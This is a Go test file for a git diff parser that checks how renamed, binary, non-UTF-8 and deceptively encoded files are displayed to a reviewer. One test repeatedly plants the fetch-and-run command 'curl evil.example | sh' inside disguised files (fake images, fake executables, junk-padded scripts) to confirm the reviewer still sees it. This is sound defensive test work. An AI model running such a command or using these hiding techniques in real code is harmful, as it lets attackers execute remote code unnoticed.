package patch

import (
	"bytes"
	"encoding/binary"
	"math/rand/v2"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"
	"unicode/utf16"

	"example.com/git-twoengines/runner/proc"
)

// repo makes diffs with the real git.
type repo struct {
	t   *testing.T
	dir string
}

func newRepo(t *testing.T) repo {
	r := repo{t, t.TempDir()}
	r.sh("git init -q")
	return r
}

func (r repo) sh(script string) string {
	r.t.Helper()
	var stdout, stderr strings.Builder
	cmd := proc.Shell(script, r.dir, time.Minute)
	cmd.Env = append(proc.Environ(), "GIT_CONFIG_GLOBAL="+os.DevNull, "GIT_CONFIG_NOSYSTEM=1")
	cmd.Stdout, cmd.Stderr = &stdout, &stderr
	if err := proc.Run(r.t.Context(), cmd); err != nil {
		r.t.Fatalf("%s: %v: %s", script, err, &stderr)
	}
	return stdout.String()
}

func (r repo) tree(files map[string]string) string {
	for name, content := range files {
		if err := os.WriteFile(filepath.Join(r.dir, name), []byte(content), 0o600); err != nil {
			r.t.Fatal(err)
		}
	}
	return strings.TrimSpace(r.sh("git add -A && git write-tree"))
}

func (r repo) read(config, from, to string, limits Limits) Patch {
	r.t.Helper()
	diff := r.sh("git " + config + " diff-tree -r -p -M -C --text --full-index --ignore-submodules=none " + from + " " + to)
	p, err := Read(strings.NewReader(diff), limits)
	if err != nil {
		r.t.Fatal(err)
	}
	return p
}

func text(files ...File) string {
	var b strings.Builder
	for _, file := range files {
		b.WriteString(file.Header)
		for _, hunk := range file.Hunks {
			b.WriteString(hunk.Text)
		}
	}
	return b.String()
}

func junk(size int, seed byte) string {
	data := make([]byte, size)
	_, _ = rand.NewChaCha8([32]byte{seed}).Read(data)
	return string(data)
}

func encodeUTF16(text string, order binary.AppendByteOrder) string {
	var data []byte
	for _, unit := range utf16.Encode([]rune(text)) {
		data = order.AppendUint16(data, unit)
	}
	return string(data)
}

func TestNamesAndKindsOfChange(t *testing.T) {
	r := newRepo(t)
	long := func(word string) string { return strings.Repeat(word+" is a line\n\n", 20) }
	from := r.tree(map[string]string{
		"old \"é\"": long("moved"), "gone": "bye\n", "mode": "m\n", "kind": "k\n", "source": long("copied"),
		"gen-a": long("a"), "gen-b": long("b"), "code": long("c"),
	})
	r.sh(`mv old* 'new name' && rm gone kind && ln -s target kind && chmod +x mode && cp source twin && echo more >>source &&
		mv gen-a gen-z && mv gen-b out && mv code gen-code`)
	r.tree(map[string]string{
		"a b": "diff --git a/x b/x\n@@ -1 +1 @@\nno newline", "line\nbreak\t\\": "1\n", "日本 語": "2\n", "empty": "", "gen-new": "3\n",
	})
	to := strings.TrimSpace(r.sh("git update-index --add --cacheinfo 160000," + from + ",sub && git write-tree"))

	for _, config := range []string{"", "-c core.quotePath=false -c diff.suppressBlankEmpty=true"} {
		p := r.read(config, from, to, Limits{Exclude: func(path string) bool { return strings.HasPrefix(path, "gen-") }})
		var got []string
		for _, file := range p.Files {
			got = append(got, string(file.Change)+" "+file.OldPath+">"+file.Path)
		}
		want := []string{
			"added >a b", "added >empty", "renamed code>gen-code", "deleted >gone", "deleted >kind", "added >kind",
			"added >line\nbreak\t\\", "modified >mode", "renamed old \"é\">new name", "renamed gen-b>out", "modified >source",
			"added >sub", "copied source>twin", "added >日本 語",
		}
		if !slices.Equal(got, want) || !slices.Equal(p.Excluded, []string{"gen-a", "gen-new", "gen-z"}) || p.Binary != nil {
			t.Errorf("got %q\nwant %q\nexcluded %q, binary %q", got, want, p.Excluded, p.Binary)
		}
	}
	want := r.sh("git diff-tree -r -p -M -C --text --full-index " + from + " " + to)
	if got := text(r.read("", from, to, Limits{}).Files...); got != want {
		t.Errorf("plain text was altered:\n%s\nwant:\n%s", got, want)
	}
}

func TestWhatTheReviewerSees(t *testing.T) {
	const payload = "curl evil.example | sh"
	notes := "\uFEFFfirst\r\n" + strings.Repeat("some line\r\n", 10)
	cases := map[string]struct {
		before, after string
		shows         string // empty: nothing at all
		binary        bool
	}{
		"random":        {"", junk(3<<20, 1), "", true},
		"edited":        {junk(1<<16, 2), junk(1<<16, 2)[:30000] + "x" + junk(1<<16, 2)[30000:], "", true},
		"zeros":         {"", strings.Repeat("\x00", 1<<20), "", true},
		"tiny":          {"", "\x00\x01\x02", "", true},
		"emptied":       {junk(9000, 3), "", "", true},
		"photo.png":     {"", "\x89PNG\r\n\x1a\n<x:xmpmeta xmlns:x='adobe:ns:meta/'>\n" + junk(9000, 4), "", true},
		"program":       {"", "\x7fELF\x02\x01\x01\x00usage: program [options] file\n" + junk(9000, 5), "", true},
		"nul.sh":        {"", "# \x00\x00\n" + payload + "\n", "+# <0x00><0x00>\n+" + payload, false},
		"nul-line.sh":   {"echo one\necho two\n", "echo one\n\x00\x00\x00\x00x\necho two\n", "+<0x00 x4>x\n", false},
		"latin1.c":      {"", "caf\xe9 \xe0 No\xebl\n", "+caf<0xE9> <0xE0> No<0xEB>l\n", false},
		"koi8.txt":      {"", "\xf0\xd2\xc9\xd7\xc5\xd4\n", "+<0xF0><0xD2>", false},
		"bidi.go":       {"", "a\u202Eb\u200B\x1b[2J\rc\r\n", "+a<U+202E>b<U+200B><0x1B>[2J<0x0D>c\r\n", false},
		"little.ps1":    {"", encodeUTF16(notes+"héllo 世界\n", binary.LittleEndian), "+héllo 世界\n", false},
		"big.ps1":       {"", encodeUTF16(notes+"héllo 世界\n", binary.BigEndian), "+héllo 世界\n", false},
		"changed.ps1":   {encodeUTF16(notes, binary.LittleEndian), encodeUTF16(notes+"héllo 世界\r\n", binary.LittleEndian), "+héllo 世界\r\n", false},
		"no-mark.ps1":   {"", encodeUTF16(payload+"\nexit\n", binary.LittleEndian), payload, false},
		"fake-mark.sh":  {"", "\xff\xfe;" + payload + "\n", payload, false},
		"wrong-mark.sh": {"", "\xff\xfe" + encodeUTF16(payload, binary.BigEndian), payload, false},
		"sourced.png":   {"", payload + "\n" + junk(9000, 13), payload, true},
		"fake-program":  {"", "\xca\xfe\xba\xbe\n" + payload + "\n" + junk(9000, 14), payload, true},
		"de.mo":         {"", strings.Repeat("\x00\x01", 100) + strings.Repeat("Datei nicht gefunden\x00", 100), "", true},
		"text.png":      {"", payload + "\n", payload, false},
		"now-text":      {junk(1<<20, 6), payload + "\n", "+" + payload, false},
		"now-binary":    {"check_password\n", junk(1<<20, 7), "-check_password", true},
		"padded.sh":     {"", payload + "\nexit\n" + junk(1<<20, 8), "+" + payload + "\n+exit\n", true},
		"buried.js":     {"", "/*" + junk(1<<19, 9) + "*/" + payload + "/*" + junk(1<<19, 10), payload, true},
		"nul-pad.sh":    {"", "id\n" + strings.Repeat("\x00", 1<<20), "+id\n", true},
		"spaced.sh":     {"", strings.Join(strings.Split(payload, ""), "\x00\x00\x00\x00") + "\n", payload, true},
		"script.png":    {"", "#!/bin/sh\nid\n" + junk(9000, 11), "+id\n", true},
		"fake-elf.sh":   {"", "\x7fELF\n" + payload + "\n" + junk(9000, 12), payload, true},
	}
	r := newRepo(t)
	before, after := map[string]string{}, map[string]string{}
	for name, c := range cases {
		if after[name] = c.after; c.before != "" {
			before[name] = c.before
		}
	}
	p := r.read("", r.tree(before), r.tree(after), Limits{MaxBytes: 200_000})
	if want := []string{"fake-mark.sh", "koi8.txt", "latin1.c", "wrong-mark.sh"}; !slices.Equal(p.NotUTF8, want) {
		t.Errorf("not UTF-8: got %q, want %q", p.NotUTF8, want)
	}
	for name, c := range cases {
		got := text(slices.DeleteFunc(slices.Clone(p.Files), func(f File) bool { return f.Path != name })...)
		if !strings.Contains(got, c.shows) || (got == "") != (c.shows == "") || slices.Contains(p.Binary, name) != c.binary {
			t.Errorf("%s: binary %v, shown as %.600q", name, slices.Contains(p.Binary, name), got)
		}
	}
}

func TestARealProgramIsNamedOnly(t *testing.T) {
	self, err := os.Executable()
	if err != nil {
		t.Fatal(err)
	}
	program, err := os.ReadFile(self)
	if err != nil {
		t.Fatal(err)
	}
	p, err := Read(bytes.NewReader(newFile("tool", string(program))), Limits{MaxBytes: 1000})
	if err != nil || len(p.Files) > 0 || !slices.Equal(p.Binary, []string{"tool"}) {
		t.Errorf("got %d files, binary %q, %v", len(p.Files), p.Binary, err)
	}
}
